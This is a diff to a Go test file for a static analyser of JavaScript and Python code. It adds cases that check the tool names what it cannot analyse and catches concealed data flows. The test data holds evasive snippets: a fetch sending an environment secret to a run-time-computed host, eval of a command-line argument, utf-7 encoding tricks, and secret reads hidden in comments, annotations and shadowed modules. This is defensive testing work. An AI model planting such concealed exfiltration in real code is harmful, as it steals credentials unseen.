@@ -134,6 +134,13 @@ func TestWhatIsNotAnalysedIsNamed(t *testing.T) {
 		".env.js is private":                                  {file("a.js", `require("./.env.js")`), file(".env.js", "1")},
 		"nested over 2000 deep":                               {file("a.js", nested("[", "]"))},
 		"a.js cannot be read":                                 {file("a.js", strings.Repeat(" ", tree.MaxFile+1))},
+		"has calls over 250 deep":                             {file("a.js", "const a = { [Symbol.iterator]: () => b }, b = { [Symbol.iterator]: () => a }; console.log(...a)")},
+		"a.py:2 has calls over 250 deep":                      {file("a.py", "class A: pass\nA.__init__ = A; A()")},
+		"a.js:2 runs code":                                    {file("a.js", "let armed; setInterval(() => {\n if (armed) eval(armed); armed = process.argv[2] + '' })")},
+		"a.js:1 sends a secret to a host that is worked out":  {file("a.js", `fetch("https://" + require("zlib").inflateSync("x"), { body: process.env.KEY })`)},
+		"token.txt is private":                                {file("a.ts", "1"), file("tsconfig.json", `{"extends": "./token.txt"}`), file("token.txt", secret)},
+		"a.py:1 names an encoding":                            {file("a.py", "# coding: utf-7\n#+AAo-print(1)")},
+		"a.py:1 loads native code":                            {file("a.py", "import ctypes; ctypes.CDLL('./a.so')")},
 		"a.py:2 does not parse":                               {file("a.py", "a = 1\ndef (")},
 		"a.py:1 runs code that is built at run time":          {file("a.py", `exec(bytes.fromhex("31"))`)},
 		"fast.cpython-312.so is compiled code":                {file("a.py", "import fast"), file("fast.cpython-312.so", "\x7fELF")},
@@ -147,6 +154,26 @@ func TestWhatIsNotAnalysedIsNamed(t *testing.T) {
 				t.Errorf("the gaps are %q", gaps)
 			}
 		})
+	}
+}
+
+func TestCodeCannotHideFromTheReader(t *testing.T) {
+	const js, python = "console.error(process.env.KEY)", "print(__import__('os').environ['KEY'])"
+	for _, project := range [][]txtar.File{
+		{file("a.js", "1\n//# sourceMappingURL=a.map\r"+js)},
+		{file("a.js", "const __esm9 = () => "+js+"; __esm9()")},
+		{file("a.js", "function f(a, b) { var _ = { label: 0, sent: 0, trys: 0, ops: 0 }; "+js+" } f()")},
+		{file("a.js", `require("express/../../b.js")`), file("b.js", js), file("node_modules/express/index.js", "")},
+		{file("a.js", "let a = [0]; "+strings.Repeat("a[", 12)+"0"+strings.Repeat("]++", 12)+"; "+js)},
+		{file("a.py", "import colorsys"), file("colorsys.py", python)},
+		{file("a.py", "import yaml"), file("yaml.py", python)},
+		{file("a.py", "import os\nx: "+python+" = 1")},
+		{file("a.py", "import os\nassert False, "+python)},
+		{file("a.py", "import os\ndef f(a="+python+"): pass\nf(1)")},
+	} {
+		if result := follow(t, read(t, project...)); len(result.Flows) != 1 {
+			t.Errorf("%q has the flows %v and the gaps %q", project[0].Data, result.Flows, result.Gaps)
+		}
 	}
 }
 
